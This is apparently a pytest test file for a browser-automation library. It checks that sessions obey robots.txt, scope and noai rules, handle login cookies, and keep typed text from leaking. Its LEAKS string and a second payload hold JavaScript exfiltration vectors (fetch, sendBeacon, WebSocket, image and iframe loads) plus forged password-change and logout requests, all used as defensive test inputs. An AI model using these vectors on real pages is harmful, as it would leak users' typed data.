"""What a trajectory's session lets out, by the servers' own logs."""

import asyncio
import contextlib
import functools
import itertools
import json

import pytest

import pagetruth
from pagetruth.browser.build import build_capturer
from pagetruth.browser.config import capture_config
from pagetruth.browser.process.chromium import find_chromium
from pagetruth.browser.process.launch import Launcher, launch_options
from pagetruth.browser.signed_in import SignedInVisits
from pagetruth.browser.tab.tab import TabKey
from pagetruth.browser.visit import Visit
from pagetruth.net import addresses
from pagetruth.net.addresses import Policy, parse_networks
from pagetruth.net.credentials import Cookie, Credentials, Login
from pagetruth.net.failures import PageError
from pagetruth.net.politeness.robots import Robots
from pagetruth.net.urls import parse_url
from pagetruth.net.urls.scope import Scope
from pagetruth.records.errors import InputError
from pagetruth.records.trajectories import Condition, StepAction, TaskKind
from pagetruth.records.viewports import viewport_named
from pagetruth.tasks import disposable, maker
from pagetruth.tasks.disposable import Disposable
from pagetruth.tasks.live import LiveEnvironment, Trajectories
from pagetruth.tasks.recipes.base import Goal, Proposal
from pagetruth.tasks.site_rules import SiteRules
from tests.support.web import Answer, redirect

pytestmark = pytest.mark.browser

POLICY = Policy(parse_networks("127.0.0.1/32"))
SCRIPT = "text/javascript"
LEAKS = """document.cookie = `sessionid=${value}`; localStorage.token = value;
fetch(`/leak?${value}`); new Image().src = `/leak.png?${value}`; worker.postMessage(value);
navigator.sendBeacon('/leak', value); new WebSocket(`ws://${location.host}/leak?${value}`);
document.head.insertAdjacentHTML('beforeend', `<link rel=stylesheet href=/leak.css?${value}>`);
document.body.insertAdjacentHTML('beforeend', `<iframe src=/leak?${value}></iframe>`);
location = `/leak?${value}`"""


def rows(*parts):
    """Each part fills the row that `row` points at."""
    style = "body,p,form{margin:0;height:40px} :is(p,form)>*{float:left;width:200px;height:30px}"
    lines = (part if part.startswith("<form") else f"<p>{part}</p>" for part in parts)
    return f"<!doctype html><style>{style}</style>{''.join(lines)}"


def row(number):
    return 20, number * 40 + 12


def asked(site):
    ignored = {"/robots.txt", "/.well-known/tdmrep.json", "/favicon.ico"}
    return [path for path, _ in site.requests if path not in ignored]


class Bench:
    def __init__(self, run):
        self.run, self.config = run, capture_config()
        launcher = Launcher.plain(launch_options(find_chromium(), {}))
        self.setup = build_capturer(self.config, launcher)
        self.turns = []

    def environment(self, site, application=None, cookie=None, scope=None):
        setup, page = self.setup, parse_url(site.url())
        login = cookie and Credentials(page.site, (), Login((cookie,), ()))
        key = TabKey(viewport_named("640x480"), POLICY, None, login)
        visit, logins = (
            Visit(url=page.url, name="page", key=key, given=login),
            SignedInVisits(setup.capturer),
        )
        record = self.run(logins.visit(visit)).captured().capture.record
        check = functools.partial(
            Robots(setup.site_files, obeys=True, respects_opt_out=True).check, POLICY
        )
        run = Trajectories(setup.capturer, setup.connector, logins, self.config, application)
        self.turns.clear()
        return LiveEnvironment(run, visit, SiteRules(record, check, (scope or Scope(),), self.pace))

    def pace(self, delay, page, answered):
        self.turns.append((page.path, delay))
        return contextlib.nullcontext()

    def act(self, environment, *steps):
        """A number clicks that row, and a text is typed. Gives the last screen and the traffic."""

        async def act():
            async with environment.open() as (session, traffic):
                for step in steps:
                    await (
                        session.type(step) if isinstance(step, str) else session.click(row(step))
                    )
                return (await session.observe()).record, traffic

        return self.run(act())


@pytest.fixture(scope="module")
def bench():
    with asyncio.Runner() as runner:
        bench = Bench(runner.run)
        yield bench
        runner.run(bench.setup.capturer.close())


def test_on_the_live_web_links_are_followed_and_nothing_else_acts(bench, site):
    site["/robots.txt"] = Answer("User-agent: *\nCrawl-delay: 2", kind="text/plain")
    site["/"] = rows(
        "<button aria-haspopup=menu onclick=flours()>Flours</button>",
        "<button onclick=\"fetch('/unknown')\">Rye</button>",
        "<a href=/moved>Loaves</a>",
        "<form action=/search><input name=q></form>",
    ) + (
        "<script>function flours() { fetch('/menu'); fetch('/post', {method: 'POST'});"
        "fetch('/items/3/delete'); document.forms[0].submit() }</script>"
    )
    site["/moved"] = redirect("/loaves")
    site["/loaves"] = (
        rows(
            "<a href=/loaves/1 onclick=\"event.preventDefault(); history.pushState(0, '', href);"
            "fetch('/api/1')\">Spelt</a>",
            "<form action=/sent><button>Go</button></form>",
        )
        + "<script>fetch('/api/all')</script>"
    )
    environment = bench.environment(site)
    site.requests.clear()
    end, traffic = bench.act(environment, 0, 1, 2, 0, 1)
    assert asked(site) == ["/", "/menu", "/moved", "/loaves", "/api/all", "/api/1"]
    assert end.final_url == site.url("/loaves/1")
    assert traffic.sent == []
    assert bench.turns == [("/", 2), ("/moved", 2), ("/loaves", 2)]


def test_rules_hold_for_every_page(bench, site, other_site):
    site["/robots.txt"] = Answer("User-agent: *\nDisallow: /private", kind="text/plain")
    site["/"] = rows("<a href=/moved>Moved</a>", "<a href=/noai>Art</a>", "<a href=/x/3>Delete</a>")
    site["/moved"] = redirect("/private")
    site["/noai"] = Answer("<p>Art", headers={"X-Robots-Tag": "noai"})
    environment = bench.environment(site, scope=Scope(deny=("/denied",)))
    urls = [*map(site.url, ["/fine", "/private", "/denied", "/x/3", "/logout"]), other_site.url()]
    assert [url for url in urls if bench.run(environment.may_visit(url))] == [site.url("/fine")]
    with pytest.raises(PageError, match="noai"):
        bench.act(environment, 0, 1)
    assert site.hits("/moved") == 1
    assert site.hits("/private") == 0
    assert other_site.log == []


def test_typed_text_reaches_no_server_even_from_a_later_session(bench, site):
    site["/worker.js"] = Answer("onmessage = (e) => fetch(`/leak?${e.data}`)", kind=SCRIPT)
    site["/"] = rows(f'<input role=combobox oninput="{LEAKS}">') + (
        "<script>const worker = new Worker('/worker.js')</script>"
    )
    environment = bench.environment(site, cookie=Cookie("sessionid", "given", "127.0.0.1", "/"))
    _, traffic = bench.act(environment, 0, "§")
    bench.act(environment)
    assert traffic.refused >= 4
    assert set(asked(site)) == {"/", "/worker.js"}
    assert site.headers_of("/")["cookie"] == "sessionid=given"


def test_a_rotated_cookie_is_passed_on_and_a_lost_login_ends_the_session(bench, site):
    numbers = itertools.count()
    page = rows("<a href=/orders>Orders</a>", "<a href=/?2>More</a>", "<input>")
    site["/"] = site["/?2"] = lambda: Answer(
        page, headers={"Set-Cookie": f"sessionid=s{next(numbers)}x"}
    )
    site["/orders"] = redirect("/login")
    site["/login"] = "<form><input name=user><input type=password><button>Sign in</button></form>"
    environment = bench.environment(site, cookie=Cookie("sessionid", "first", "127.0.0.1", "/"))
    bench.act(environment, 1, 2, "x")
    with pytest.raises(PageError, match="signed_out"):
        bench.act(environment, 0)
    cookies = [headers["cookie"] for path, headers in site.requests if path == "/"]
    assert cookies == ["sessionid=first", "sessionid=s0x", "sessionid=s2x"]


def test_a_disposable_application_alone_gets_forms(bench, site, other_site, tmp_path):
    others = (
        f"fetch('{other_site.url('/leak')}?' + value); fetch('/logout');"
        "fetch('/save', {method: 'POST', body: 'new_password=' + value});"
        "fetch('/draft', {method: 'PUT', body: value})"
    )
    site["/"] = rows(
        f'<input form=note name=text oninput="{others}">',
        "<form id=note method=post action=/notes enctype=multipart/form-data><button>Save</button>"
        "<input type=file name=file></form>",
        "<form method=post action=/x><button>Go</button><input type=password value=b></form>",
    )
    site["/notes"] = Answer(status=303, headers={"Location": "/saved", "Set-Cookie": "flash=1"})
    site["/draft"] = site["/saved"] = "<p>Saved"
    resets = tmp_path / "resets"
    environment = bench.environment(site, Disposable([parse_url(site.url())], f"echo >> {resets}"))
    bench.act(environment, 2)
    assert site.hits("/x") == 0
    assert not resets.exists()
    site.requests.clear()
    _, traffic = bench.act(environment, 0, "§", 1)
    assert traffic.sent == [("PUT", site.url("/draft"), 200), ("POST", site.url("/notes"), 303)]
    assert asked(site) == ["/", "/draft", "/notes", "/saved"]
    assert "§" in site.headers_of("/notes")["body"]
    assert site.headers_of("/saved")["cookie"] == "flash=1"
    assert other_site.log == []
    assert resets.read_text() == "\n"


def test_a_public_address_is_never_disposable(bench, site, monkeypatch):
    site["/"] = rows("<form method=post action=/notes><button>Save</button></form>")
    listed = [parse_url(site.url())]
    environment = bench.environment(site, Disposable(listed))
    # As if its name led to a public address from now on.
    for module in (addresses, disposable):
        monkeypatch.setattr(module, "is_public", lambda _: True)
    with contextlib.suppress(PageError):
        bench.act(environment, 0)
    assert asked(site) == ["/", "/"]
    with pytest.raises(InputError, match="refused for public addresses"):
        Disposable(listed)


def test_the_library_follows_links_in_an_archive(site, tmp_path, monkeypatch):
    async def follow(attempt):
        for _ in range(2):
            await attempt.act(StepAction("click", row(0)))
        return Goal("Open the rye", TaskKind.NAVIGATE, [Condition("url", site.url("/rye"))])

    def entry(path, html):
        response = {
            "status": 200,
            "headers": [],
            "content": {"mimeType": "text/html", "text": html},
        }
        request = {"method": "GET", "url": site.url(path), "headers": []}
        return {"startedDateTime": "2020-01-01T00:00:00Z", "request": request, "response": response}

    pages = {
        "/": rows("<a href=/all>All</a>"),
        "/all": rows("<a href=/rye>Rye</a>"),
        "/rye": "<p>Rye",
    }
    har = tmp_path / "site.har"
    har.write_text(json.dumps({"log": {"entries": [entry(*page) for page in pages.items()]}}))
    recipes = [lambda *_: [Proposal(TaskKind.NAVIGATE, "rye", follow)]]
    monkeypatch.setattr(maker, "TaskMaker", functools.partial(maker.TaskMaker, recipes))
    shot = pagetruth.capture(site.url(), archive=har, viewport="640x480", tasks=1)
    assert [each.goal for each in shot.record.trajectories] == ["Open the rye"]
    assert site.log == []
